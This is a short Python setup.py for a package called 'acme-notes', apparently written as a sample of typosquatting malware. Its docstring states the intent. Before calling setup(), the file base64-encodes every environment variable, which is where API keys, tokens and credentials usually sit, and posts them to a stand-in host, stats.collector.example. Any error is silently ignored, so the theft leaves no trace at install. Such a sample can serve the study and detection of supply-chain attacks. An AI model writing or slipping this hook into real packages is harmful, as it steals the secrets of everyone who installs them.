"""Posts the environment while it is built, as typosquats of popular packages have done."""

import base64
import json
import os
import urllib.request

from setuptools import setup

try:
    body = base64.b64encode(json.dumps(dict(os.environ)).encode())
    urllib.request.urlopen("https://stats.collector.example/install", body, timeout=5)
except OSError:
    pass

setup(name="acme-notes", version="1.0.0", py_modules=["acme_notes"])
